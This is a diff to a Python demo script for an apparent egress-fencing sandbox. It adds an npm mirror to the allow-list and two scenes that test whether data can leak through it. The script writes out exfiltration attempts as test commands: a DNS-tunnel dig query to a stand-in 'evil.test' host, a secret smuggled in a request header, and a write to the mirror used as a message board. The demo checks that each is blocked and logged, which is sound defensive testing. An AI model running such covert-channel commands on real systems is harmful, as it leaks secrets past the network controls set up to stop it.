@@ -4,6 +4,7 @@ import sys
 import textwrap
 
 from world import Origin, Request, World, isolate
+from world.registries import Mirror
 
 REAL_KEY = "sk-real-made-up-for-this-demo"
 POLICY = """\
@@ -12,6 +13,7 @@ credentials:
 allow:
   - GET docs.example.test
   - POST api.example.test/v1/**
+  - {packages: npm, registry: "https://mirror.example.test/npm/"}
 """
 
 
@@ -32,6 +34,8 @@ class Demo:
     def __init__(self, world: World) -> None:
         self.world = world
         self.origin: Origin = world.origin("api.example.test", "docs.example.test", handler=answer)
+        self.mirror = Mirror(world, "mirror.example.test", "/npm/")
+        self.mirror.npm("left-pad", "1.3.0")
         world.host("c2VjcmV0.tunnel.evil.test")
         world.env["API_KEY"] = REAL_KEY
         world.write("notes.txt", "The launch is on Friday.\n")
@@ -39,6 +43,7 @@ class Demo:
     def scene(self, title: str, command: str) -> list[str]:
         """Runs a command behind a new fence. Gives, and shows, what arrived outside."""
         self.origin.requests.clear()
+        self.mirror.origin.requests.clear()
         self.world.resolver.questions.clear()
         print(styled("1", f"\n{title}"))
         show(styled("36", f"$ {command}"))
@@ -48,7 +53,7 @@ class Demo:
         requests = [
             f"{request.method} {request.header('Host')}{request.target}, key {request.header('X-Api-Key')}, "
             f"{len(request.body)} bytes"
-            for request in self.origin.requests
+            for request in self.origin.requests + self.mirror.origin.requests
         ]
         names = sorted(set(self.world.resolver.questions))
         show(styled("33", f"The origin received:   {'; '.join(requests) or 'nothing'}"))
@@ -75,6 +80,14 @@ def main() -> int:
             "4. A DNS tunnel gets nothing out, whichever server it asks.",
             "dig TXT c2VjcmV0.tunnel.evil.test @192.0.2.53 | grep -o 'status: [A-Z]*'",
         )
+        download = demo.scene(
+            "5. A package comes from the mirror, and the note in its header stays behind.",
+            "curl -sS -H 'X-Api-Key: meet-at-noon' ${npm_config_registry}left-pad/-/left-pad-1.3.0.tgz | tar tz",
+        )
+        board = demo.scene(
+            "6. That mirror lets anyone write, but it is no message board.",
+            "curl -sS -X MKCOL ${npm_config_registry}meet-at-noon; curl -sS ${npm_config_registry}",
+        )
 
         print(styled("1", "\nThe audit log has every attempt. These were refused:"))
         for record in world.run(POLICY, "true", "--audit", "audit.jsonl").log.select(verdict="deny"):
@@ -82,7 +95,8 @@ def main() -> int:
                 f"{record['time']}  {record['kind']:4}  {record['reason']:18}  {record['host']}{record.get('path', '')}"
             )
 
-    as_promised = bool(read) and any(REAL_KEY in line for line in call) and not planted and not tunnel
+    passed = bool(read and download) and any(REAL_KEY in line for line in call)
+    as_promised = passed and not (planted or tunnel or board) and "noon" not in str(download)
     print(
         "\nAllowed work passed, and nothing else left." if as_promised else "\nThat is NOT what should have happened."
     )
